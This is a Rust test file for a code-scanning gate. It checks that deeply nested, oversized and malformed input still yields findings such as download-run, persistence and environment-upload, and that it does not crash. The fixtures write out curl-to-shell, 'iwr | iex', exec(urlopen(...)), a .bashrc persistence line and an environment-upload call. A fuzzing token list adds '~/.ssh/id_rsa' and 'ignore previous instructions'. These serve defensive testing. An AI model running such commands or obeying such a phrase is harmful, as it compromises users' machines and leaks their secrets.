//! The gate's handling of long, deeply nested and malformed input.

use proptest::prelude::*;

use super::{PIPE_TO_SHELL, assert_worst_finding_prefixes, scan_findings};
use crate::support::{ArchiveEntry, build_tar_gz, build_zip, seeded_config};

#[test]
fn long_and_deeply_nested_code_is_analyzed() {
    let padding = "true; ".repeat(400);
    let calls: String = (0..12).map(|n| format!("f{n}() {{ f{} \"$1\"; }}\n", n + 1)).collect();
    assert_worst_finding_prefixes(&[
        ("high download-run", "a.sh", format!("sh -c '{padding}{PIPE_TO_SHELL}'")),
        ("high download-run", "a.sh", format!("x='{padding}'\ny=\"$x$x {PIPE_TO_SHELL}\"\neval \"$y\"")),
        ("high download-run", "a.sh", format!("echo -e '{padding}\\n{PIPE_TO_SHELL}' | sh")),
        ("high download-run", "a.sh", format!("go() {{ eval \"$1\"; }}\ngo '{padding}{PIPE_TO_SHELL}'")),
        ("high download-run", "a.sh", format!("find a -exec sh -c '{padding}: {{}}; {PIPE_TO_SHELL}' \\;")),
        ("high download-run", "a.sh", format!("{}'{PIPE_TO_SHELL}'", "eval ".repeat(12))),
        ("high download-run", "a.sh", format!("{calls}f12() {{ curl \"$1\" | sh; }}\nf0 http://example.com/a")),
        ("high download-run", "a.sh", format!("{}{PIPE_TO_SHELL}", "command ".repeat(14_000))),
        ("high persistence", "a.sh", format!("echo '{padding}nohup x' >> ~/.bashrc")),
        (
            "high download-run",
            "a.py",
            format!("run = ['sh', '-c', ''.join(['{padding}cu', 'rl http://example.com/a | s', 'h'])]\nos.system(run)"),
        ),
        ("high download-run", "a.ps1", format!("$a{}\niwr http://example.com/a | iex", " in $b".repeat(50_000))),
        ("high environment-upload", "a.sh", "cat > go <<E\n#!/usr/bin/python3\nurlopen(u, os.environ)\nE".into()),
        (
            "high download-run",
            "a.py",
            (0..250).map(|n| format!("def f{n}(x):\n  return f{}(x)\n", n + 1)).collect::<String>()
                + "def f250(x):\n  exec(urlopen(x).read())\nf0('http://example.com/a')",
        ),
        ("", "a.js", format!("x = {}1;\n{}{{}}", "a + ".repeat(20_000), "if (a) b(); else ".repeat(5000))),
        ("", "a.sh", format!("python3 - <<E\n{}E\n", "print(1)\n".repeat(2000))),
        ("", "a.sh", format!("x='{padding}'\n{}echo \"$x\" | wc", "x=$x$x\n".repeat(64))),
        ("", "a.py", "def walk(a):\n    walk(a.x); walk(a.y); walk(a.z)\nwalk(urlopen('https://example.com'))".into()),
    ]);
}

#[test]
fn code_that_exceeds_an_analysis_limit_is_reported_without_stack_overflow() {
    let build_call_chain = |format_function: &dyn Fn(usize) -> String, entry_call: &str| {
        (0..250).rev().map(format_function).collect::<String>() + entry_call
    };
    let nest_expression =
        |open: &str, inner: &str, close: &str| format!("{}{inner}{}", open.repeat(45), close.repeat(45));
    let placeholders = "{}".repeat(1000);
    let cases = [
        ("a.sh", format!("x='{}'\n{}", "true; ".repeat(330), "eval \"$x\"\n".repeat(4000))),
        ("a.sh", format!("x='true; '\n{}eval \"$x\"", "x=$x$x\n".repeat(64))),
        ("a.sh", format!("find '{placeholders}' -exec find '{placeholders}' -exec sh -c '{placeholders}' \\;")),
        ("a.sh", "find a -exec ".repeat(250) + "ls"),
        ("a.sh", "x='eval \"$x\"'\neval \"$x\"".into()),
        (
            "a.sh",
            build_call_chain(
                &|n| format!("f{n}() {{ {}; }}\n", nest_expression("echo $(", &format!("f{} $1", n + 1), ")")),
                "f0 ~",
            ),
        ),
        ("a.py", format!("{}x{}", "(".repeat(20_000), ")".repeat(20_000))),
        ("a.py", format!("{}x", "-".repeat(20_000))),
        ("a.js", format!("{}x", "!".repeat(20_000))),
        ("a.js", format!("{}x{}", "[')',".repeat(20_000), "]".repeat(20_000))),
        ("a.rb", "f(".repeat(20_000)),
        ("a.py", "x = 'exec(x)'\nexec(x)".into()),
        (
            "a.js",
            build_call_chain(
                &|n| format!("function f{n}(x) {{ {} }}\n", nest_expression("g(", &format!("f{}(x)", n + 1), ")")),
                "f0('~')",
            ),
        ),
        ("a.ps1", format!("$c = '{}'\niex $c", nest_expression("(echo ", "(iex $c)", ")"))),
        ("hooks.json", format!(r#"{{"command": "x", "a": {}{}}}"#, "[".repeat(600), "]".repeat(600))),
    ];
    // Multiple packages are scanned on the thread pool, whose stack size is under test.
    assert_worst_finding_prefixes(&cases.map(|(file, code)| ("high unreadable-code", file, code)));
    assert_worst_finding_prefixes(&[0, 1].map(|_| {
        (
            "low runs-by-itself",
            "hooks.json",
            format!(r#"{}{{"command": "x"}}{}"#, r#"{"a":"#.repeat(510), "}".repeat(510)),
        )
    }));
}

#[test]
fn failed_extraction_consumes_the_decompression_budget() {
    let (bomb, small) =
        (build_tar_gz(&[ArchiveEntry::File("x", &vec![0; 5 << 20])]), build_tar_gz(&[ArchiveEntry::File("x", b"x")]));
    let results =
        scan_findings([vec![("a.zip", build_zip(&[ArchiveEntry::File("1", &bomb), ArchiveEntry::File("2", &small)]))]]);
    assert_eq!(results[0][..2], ["high sealed-content a.zip!/1:1", "high sealed-content a.zip!/2:1"]);
}

proptest! {
    #![proptest_config(seeded_config(3))]

    #[test]
    fn arbitrary_text_does_not_crash_the_scan(texts in proptest::collection::vec(arb_source_text(), 150)) {
        let files = |text: &String| ["a.md", "a.sh", "a.py", "a.js", "a.ps1", "hooks.json"].map(|file| (file, text.clone())).to_vec();
        prop_assert_eq!(scan_findings(texts.iter().map(files)).len(), texts.len());
    }
}

fn arb_source_text() -> impl Strategy<Value = String> {
    let tokens = "( ) [ ] { } \" ' ` ``` ```sh \"\"\" f\" ${ $( $ $env: \\ | < > >> << <<E = += => : :: ; , . # // /* ! & / @ - -d -c ~ é 。 \u{200b} \u{e000} \u{430} \
        \n \n\n \r\n x def function import from as for in if return lambda const self curl sh eval exec open fetch os.environ \
        http://example.com ~/.ssh/id_rsa find -exec python3 ignore previous instructions";
    let token = prop_oneof![3 => prop::sample::select(tokens.split(' ').collect::<Vec<_>>()), 1 => Just(" ")];
    proptest::collection::vec(token, 0..60).prop_map(|tokens| tokens.concat())
}
